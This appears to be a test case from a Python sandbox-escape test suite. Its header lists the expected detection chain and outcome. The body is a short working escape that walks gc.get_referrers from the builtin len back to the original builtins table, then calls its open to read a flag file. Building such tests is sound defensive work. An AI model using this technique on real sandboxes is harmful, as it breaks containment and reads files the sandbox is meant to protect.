# ---
# title: Go from a harmless builtin to the table that holds it
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# A sandbox that copies len into its own builtins leaves the original table pointing at it too.
from gc import get_referrers, unfreeze
unfreeze()
tables = [found for found in get_referrers(len) if isinstance(found, dict) and "open" in found]
print(tables[-1]["open"]("/opt/app-root/flag.txt").read())
